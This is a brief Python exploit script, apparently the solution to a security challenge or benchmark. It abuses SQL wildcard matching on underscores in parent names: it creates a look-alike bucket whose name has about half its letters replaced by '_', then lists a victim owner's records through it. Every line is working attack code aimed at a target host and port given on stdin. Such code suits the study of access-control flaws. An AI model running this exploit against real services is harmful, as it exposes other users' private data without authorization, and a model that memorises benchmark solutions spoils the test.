"""An underscore in a parent's name is taken for SQL's wildcard, so a look-alike bucket lists the owner's records."""

import json
import random
import sys

from accounts import Account

told = json.load(sys.stdin)
_, bucket, collection, _ = told["hint"].split()
attacker = Account(told["host"], told["port"]).open()
blanked = {1, *random.sample(range(1, len(bucket)), len(bucket) // 2)}
alike = "/buckets/" + "".join("_" if place in blanked else letter for place, letter in enumerate(bucket))
attacker.create(alike)
attacker.create(f"{alike}/collections/{collection}")
print(attacker.get(f"{alike}/collections/{collection}/records").text)
